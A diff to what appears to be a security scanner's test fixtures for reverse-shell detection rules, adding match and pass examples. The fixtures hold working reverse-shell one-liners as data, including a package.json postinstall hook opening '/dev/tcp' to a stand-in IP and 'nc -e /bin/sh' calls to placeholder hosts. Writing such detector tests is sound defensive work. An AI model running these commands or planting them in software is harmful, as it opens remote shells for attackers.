@@ -47,8 +47,14 @@ examples:
       - { files: { package.json: '{"scripts": {"postinstall": "sh -i >& /dev/tcp/10.0.0.1/9 0>&1"}}' }, severity: block }
     pass:
       - 'telnet example.invalid 25'
+  script.reverse-shell/aimed-string:
+    match:
+      - { files: { a.py: "later('nc example.invalid 9 -e /bin/sh')" }, severity: block }
+    pass:
+      - { files: { a.py: "later('nc example.invalid 9')" } }
   script.reverse-shell/shown:
     match:
+      - { files: { a.js: "expect(score('nc -e /bin/sh')).toBe(9);" }, severity: warn }
       - { body: 'sh -i >& /dev/tcp/THEIR_IP/9 0>&1', severity: warn }
       - { body: 'box> nc -lp 9 -e /bin/sh', severity: warn }
       - { files: { a.py: "score({'line': 'sh -i >& /dev/tcp/10.0.0.1/9 0>&1'})" }, severity: warn }
